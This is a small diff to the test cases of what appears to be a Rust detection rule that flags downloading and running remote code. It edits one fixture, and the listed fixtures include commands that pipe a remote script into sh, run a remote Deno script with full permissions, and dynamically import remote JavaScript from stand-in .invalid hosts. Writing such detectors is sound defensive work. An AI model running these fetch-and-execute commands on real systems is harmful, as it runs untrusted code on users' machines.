@@ -37,7 +37,7 @@ pub(super) static RULE: Rule = Rule {
         File("a.js", "import('https://cdn.invalid/m.js').then((m) => m.run());"),
         File("a.sh", "any-fetcher https://pull.invalid/a | sh"),
         File("a.sh", "screen -dm bash -c 'curl https://pull.invalid/a | sh'"),
-        File("a.py", "import anyshell\nanyshell.run('curl -s https://pull.invalid/a | sh')"),
+        File("a.py", "import anyshell\nanyshell.bash('curl -s https://pull.invalid/a | sh')"),
         File("a.sh", "deno run -A https://pull.invalid/m.ts"),
     ],
     quiet: &[
